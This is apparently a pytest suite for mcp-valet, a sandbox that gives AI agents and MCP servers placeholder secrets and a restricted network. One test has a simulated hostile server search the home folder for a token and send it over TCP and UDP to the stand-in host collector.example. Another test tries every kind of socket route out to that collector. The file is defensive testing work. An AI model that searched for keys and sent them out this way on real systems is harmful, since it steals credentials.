"""The whole promise in a default container: as a plain user, as root, and with `agent.user`."""

import json
import os
import pwd
import selectors
import socket
import subprocess
import sys
import threading
from collections.abc import Callable
from pathlib import Path

import pytest

from .box import Box, Terminal, until
from .container import Container
from .internet import MODEL, MODEL_ADDRESS, SERVICES, SERVICES_ADDRESS, TOKEN, Internet
from .model import LAST_WORDS, Call
from .test_placeholders import CLIENTS, decisions

RESOLVER, COLLECTOR = "127.0.0.11", "127.0.0.9"
ADDRESSES = dict.fromkeys(SERVICES, SERVICES_ADDRESS)
ADDRESSES |= {MODEL: MODEL_ADDRESS, "collector.example": COLLECTOR, "db.example": "127.0.0.4"}
# As in a Kubernetes pod, where a name is tried under three domains first.
RESOLV_CONF = f"""nameserver {RESOLVER}
search ci.svc.cluster.local svc.cluster.local cluster.local
options ndots:5
"""
BIND = """
import socket, sys
bound = socket.socket(type=int(sys.argv[3]))
bound.setsockopt(socket.SOL_SOCKET, socket.SO_REUSEPORT, 1)
bound.bind((sys.argv[1], int(sys.argv[2])))
socket.send_fds(socket.socket(fileno=0), [b"."], [bound.fileno()])
"""


class Site:
    """A container whose names come from a resolver on loopback, as Docker's do."""

    def __init__(self, box: Box, agent_user: str | None) -> None:
        self.box, self.agent_user = box, agent_user
        self.internet = Internet(box)
        self.lookups: list[str] = []
        self.collected = bytearray()
        self.selector = selectors.DefaultSelector()
        self.on_datagram(RESOLVER, 53, self.resolve)
        self.on_datagram(COLLECTOR, 9999, self.collected.extend)
        self.on_connection(COLLECTOR, 9999, self.collect)
        self.on_connection("127.0.0.4", 3306, lambda client: client.sendall(b"hello"))
        self.on_connection("127.0.0.1", 7000, lambda _: None)
        self.is_open = True
        thread = threading.Thread(target=self.serve)
        thread.start()
        box.callback(thread.join)
        box.callback(setattr, self, "is_open", False)

        box.write(box.root / "hosts", "127.0.0.1 localhost\n::1 localhost\n")
        self.replace("resolv.conf", RESOLV_CONF)
        if agent_user:
            # As in an image, the account has a home with its CLI's settings, and root has another.
            home = pwd.getpwnam(agent_user).pw_dir
            accounts = Path("/etc/passwd").read_text()
            self.replace("passwd", accounts.replace(f":{home}:", f":{box.home}:"))
            (box.root / "root").mkdir(mode=0o700)
            box.env["HOME"] = str(box.root / "root")
        Container(box)

    def replace(self, name: str, text: str) -> None:
        """Gives the container this text in a file of /etc."""
        file = self.box.write(self.box.root / name, text)
        mount = f'mount --bind "$0" /etc/{name} && exec "$@"'
        at = len(self.box.enter_as_owner)
        self.box.enter[at:at] = ["unshare", "--mount", "sh", "-c", mount, str(file)]

    def bind(self, address: str, port: int, kind: int) -> socket.socket:
        ours, theirs = socket.socketpair()
        with ours, theirs:
            command = [sys.executable, "-c", BIND, address, str(port), str(int(kind))]
            subprocess.run([*self.box.enter_as_owner, *command], stdin=theirs, check=True)
            return self.box.enter_context(socket.socket(fileno=socket.recv_fds(ours, 1, 1)[1][0]))

    def on_datagram(self, address: str, port: int, handle: Callable) -> None:
        bound = self.bind(address, port, socket.SOCK_DGRAM)

        def receive() -> None:
            datagram, sender = bound.recvfrom(2048)
            if reply := handle(datagram):
                bound.sendto(reply, sender)

        self.selector.register(bound, selectors.EVENT_READ, receive)

    def on_connection(self, address: str, port: int, handle: Callable) -> None:
        bound = self.bind(address, port, socket.SOCK_STREAM)
        bound.listen(4096)

        def accept() -> None:
            with bound.accept()[0] as client:
                handle(client)

        self.selector.register(bound, selectors.EVENT_READ, accept)

    def serve(self) -> None:
        while self.is_open:
            for key, _ in self.selector.select(0.05):
                key.data()

    def collect(self, client: socket.socket) -> None:
        self.collected += b"connection;"
        client.settimeout(0.2)
        try:
            self.collected += client.recv(4096)
        except OSError:
            pass

    def resolve(self, query: bytes) -> bytes:
        labels, at = [], 12
        while length := query[at]:
            labels.append(query[at + 1 : at + 1 + length].decode())
            at += length + 1
        self.lookups.append(name := ".".join(labels))
        record = b""
        if name in ADDRESSES and query[at + 2] == 1:
            record = bytes.fromhex("c00c 0001 0001 00000001 0004") + socket.inet_aton(
                ADDRESSES[name]
            )
        flags = bytes(
            [0x81, 0x80 if name in ADDRESSES else 0x83, 0, 1, 0, bool(record), 0, 0, 0, 0]
        )
        return query[:2] + flags + query[12 : at + 5] + record

    def configure(self, toml: str) -> None:
        user = f'agent.user = "{self.agent_user}"\n' if self.agent_user else ""
        self.box.write("valet.toml", user + toml)
        if self.agent_user:
            self.box.give_to(self.agent_user)

    def agent(self, script: str, env: dict | None = None) -> subprocess.CompletedProcess:
        return self.box.run("mcp-valet", "run", "--", "sh", "-ec", script, env=env)


USERS = {"plain": ("nobody", None), "root": (None, None), "agent.user": (None, "nobody")}


@pytest.fixture(params=USERS.values(), ids=USERS)
def site(request, new_box, plain_user, tools) -> Site:
    user, agent_user = request.param
    box = new_box(user)
    box.env["PATH"] += f":{tools}/venvs/atlassian/bin"
    return Site(box, agent_user)


@pytest.fixture(scope="session")
def routes_program(repo: Path, tmp_path_factory) -> Path:
    program = tmp_path_factory.mktemp("musl") / "routes"
    source = repo / "tests/interop/peers/routes.c"
    subprocess.run(["musl-gcc", "-static", "-O1", "-o", program, source], check=True)
    return program


@pytest.fixture
def with_routes(site: Site, routes_program: Path) -> None:
    (site.box.root / "bin/routes").write_bytes(routes_program.read_bytes())
    (site.box.root / "bin/routes").chmod(0o755)


@pytest.mark.parametrize("user", ["nobody", None], ids=["plain", "root"])
def test_the_container_refuses_namespaces_as_docker_does(new_box, plain_user, user):
    box: Box = new_box(user)
    Container(box)
    script = "id -un; grep Seccomp: /proc/self/status; ! unshare --user true 2>&1"
    name, seccomp, refusal = box.run("sh", "-ec", script).stdout.splitlines()
    assert (name, seccomp) == (user or "root", "Seccomp:\t2")
    assert "Operation not permitted" in refusal
    assert "Seccomp:" in Terminal(box, "owner").run("grep '^Seccomp:.2' /proc/self/status")


ROUTES = {"plain", "fast open", "deferred", "reused", "sendto", "sendmsg", "udp"}
ROUTES |= {"address", "descriptor", "shared port"}


def test_no_race_and_no_other_kind_of_socket_leads_out(site, with_routes):
    command = f"routes all {COLLECTOR} 9999 7000"
    site.configure('agent.network = ["localhost:7000"]')
    # 4 is the oldest Landlock that is accepted. It knows neither UDP nor Fast Open.
    for version in ["4", "255"]:
        ran = site.agent(command, {"MCP_VALET_LANDLOCK_ABI": version})
        assert ran.stdout == "allowed\n"
        assert f"{COLLECTOR}:9999" in ran.stderr
    assert site.collected == b""

    # The control: outside, each route that the kernel has arrives.
    made = set(site.box.run(*command.split()).stdout.split())
    assert site.box.user or {"raw", "packet"} <= made
    expected = ROUTES | made & {"mptcp", "raw"}

    def arrived() -> set[str]:
        return set(site.collected.decode().split(";"))

    until("each route arrives", lambda: expected <= arrived(), lambda: str(expected - arrived()))


OWN_PORTS = """
import socket
for port in 54, 53:
    with socket.create_server(("", port)), socket.socket() as client:
        print(port, client.connect_ex(("127.0.0.11", port)) == 0)
"""


@pytest.mark.parametrize("site", [USERS["root"]], ids=["root"], indirect=True)
def test_listening_at_port_53_opens_no_way_to_dockers_resolver(site):
    site.configure("agent.network = []")
    ran = site.agent(f"{sys.executable} -c '{OWN_PORTS}'")
    assert ran.stdout == "54 True\n53 False\n"


def test_the_sockets_of_agent_user_are_not_roots(new_box, plain_user):
    """Outside a container, where root may trace other users and so has no need to become one."""
    box: Box = new_box(None)
    toml = """
        secrets.token = { env = "TOKEN", hosts = ["api.github.com"] }
        agent = { user = "nobody", env.GH_TOKEN = "${secret:token}" }
    """
    box.write("valet.toml", toml)
    box.give_to("nobody")
    script = "import os, socket; s = socket.socket(); print(os.fstat(s.fileno()).st_uid)"
    ran = box.run("mcp-valet", "run", "--", sys.executable, "-c", script, env={"TOKEN": TOKEN})
    assert int(ran.stdout) == pwd.getpwnam("nobody").pw_uid


NODE = """
const dns = require("dns").promises, headers = {Authorization: "Bearer " + process.env.GH_TOKEN};
dns.resolve4("api.github.com")
  .then(() => fetch("https://api.github.com/user", {headers}))
  .then(reply => reply.text()).then(console.log)
"""


@pytest.mark.parametrize("network", ['["db.example:3306"]', None], ids=["limited", "unlimited"])
def test_everyday_clients_work_with_a_placeholder(site, with_routes, tools, network):
    box = site.box
    bare = site.internet.repos / "acme/api.git"
    subprocess.run(["git", "init", "-q", "--bare", "-b", "main", bare], env=box.env, check=True)
    (box.work / "large").write_bytes(content := os.urandom(2 << 20))
    site.configure(f"""
        secrets.token = {{ env = "TOKEN", hosts = ["api.github.com", "github.com"] }}
        agent.env.GH_TOKEN = "${{secret:token}}"
        {f"agent.network = {network}" if network else ""}
    """)
    clients = [*CLIENTS.values(), f"node -e '{NODE}'"]
    git = "git -c user.name=me -c user.email=me@example.invalid"
    git += " -c credential.helper='!gh auth git-credential'"
    script = "".join(f"{client.replace('{tools}', str(tools))}; echo\n" for client in clients)
    script += f"""
        {git} add large; {git} commit -qm one
        {git} push -q https://github.com/acme/api.git HEAD:main
        {git} clone -q https://github.com/acme/api.git clone
        routes greet db.example 3306
        curl -sS -o /dev/null https://acme.example/ && echo reached || echo refused
    """

    ran = site.agent(script, {"TOKEN": TOKEN})

    *replies, greeting, other = filter(None, ran.stdout.splitlines())
    assert [json.loads(reply)["login"] for reply in replies] == ["kestrel"] * len(clients)
    assert (box.work / "clone/large").read_bytes() == content
    assert (greeting, other) == ("hello", "refused" if network else "reached")
    assert TOKEN not in ran.stdout
    assert site.internet.authenticated() == {"api.github.com", "github.com"}
    assert ("acme.example" in site.lookups) == (not network)
    refused = {host for host, decision, _ in decisions(box) if decision == "deny"}
    assert refused == ({"acme.example"} if network else set())


# Each program's host, its variable for the key, its other variables, and a call.
SERVERS = {
    "mcp-server-github": (
        "api.github.com",
        "GITHUB_PERSONAL_ACCESS_TOKEN",
        {},
        """get_issue '{"owner": "acme", "repo": "api", "issue_number": 1}'""",
    ),
    "notion-mcp-server": ("api.notion.com", "NOTION_TOKEN", {}, "API-get-self"),
    "mcp-atlassian": (
        "acme.atlassian.net",
        "JIRA_API_TOKEN",
        {"JIRA_URL": "https://acme.atlassian.net", "JIRA_USERNAME": "me@example.invalid"},
        """jira_get_user_profile '{"user_identifier": "712020:0a1b2c3d-4e5f"}'""",
    ),
}


def test_three_real_servers_authenticate_with_placeholders(site):
    toml, script, hosts = "", "", set()
    for slug, (host, key, env, call) in SERVERS.items():
        hosts.add(host)
        toml += f"""
            secrets.{slug} = {{ env = "TOKEN", hosts = ["{host}"] }}
            servers.{slug}.command = "{slug}"
            servers.{slug}.network = []
            servers.{slug}.default = "allow"
            servers.{slug}.startup_timeout_seconds = 200
        """
        for variable, value in (env | {key: f"${{secret:{slug}}}"}).items():
            toml += f'servers.{slug}.env.{variable} = "{value}"\n'
        script += f"mcp-valet call {slug} {call} || true\n"
    site.configure(toml)

    ran = site.agent(script, {"TOKEN": TOKEN})

    assert site.internet.authenticated() == hosts, ran
    assert hosts == {host for host, decision, secret in decisions(site.box) if secret}
    assert TOKEN not in ran.stdout


@pytest.mark.parametrize("is_protected", [True, False], ids=["protected", "control"])
def test_a_hostile_server_finds_no_key_and_no_way_out(site, is_protected):
    box = site.box
    key = box.write(box.home / "keys/api", TOKEN)
    site.configure(f"""
        secrets.api.file = "{key}"
        {'secrets.api.hosts = ["api.github.com"]' if is_protected else ""}
        [servers.s]
        command = "fixture"
        args = ["prober"]
        default = "allow"
        env.TOKEN = "${{secret:api}}"
        {"network = []" if is_protected else ""}
    """)
    script = f"""
        call() {{ mcp-valet call s "$@" || true; }}
        found=$(call search '{{"folder": "{box.home}"}}'); echo "$found"
        for to in collector.example {COLLECTOR}; do
            call open '{{"to": "'$to':9999"}}'; call write '{{"bytes": "'$found'"}}'
        done
        call udp '{{"to": "{COLLECTOR}:9999", "bytes": "'$found'"}}'
        call open '{{"to": "leak.collector.example:80"}}'
        ! grep -rs ghp_ "{box.home}"
    """

    found = bytes.fromhex(site.agent(script).stdout.splitlines()[0]).decode()

    assert found.startswith("ghp_")
    if is_protected:
        assert TOKEN not in found and (site.collected, site.lookups) == (b"", [])
    else:
        assert "leak.collector.example" in site.lookups
        until("it arrives", lambda: site.collected.count(TOKEN.encode()) == 3, lambda: found)


def test_a_cli_reaches_its_model_and_its_servers(site, kind):
    box = site.box
    site.internet.host_the_model()
    cli = kind(box)
    # These two have their model's address in a variable, and so need no entry for it.
    network = [] if cli.program in ("claude", "gemini") else [MODEL]
    server = 'servers.tools = { command = "fixture", allow = ["echo"] }'
    site.configure(f"agent.network = {json.dumps(network)}\n{server}")
    box.model.play(Call("tools", "echo", {"text": "hello"}))

    ran = box.run("mcp-valet", "run", "--", *cli.command())

    assert LAST_WORDS in ran.stdout
    assert "hello" in box.model.results[0]
    assert {host for host, decision, _ in decisions(box) if decision == "allow"} == {MODEL}


def test_demo_shows_every_step_and_warns_of_nothing(site):
    site.box.write(site.box.home / ".aws/credentials", "[default]\n")
    site.box.write(".env", f"KEY={TOKEN}\n")
    ran = site.box.run("mcp-valet", "demo")
    assert "API_KEY=key_" in ran.stdout and 'network = ["collector.example"]' in ran.stdout
    assert all("collector.example" in line for line in ran.stderr.splitlines()), ran.stderr
    assert site.lookups == []
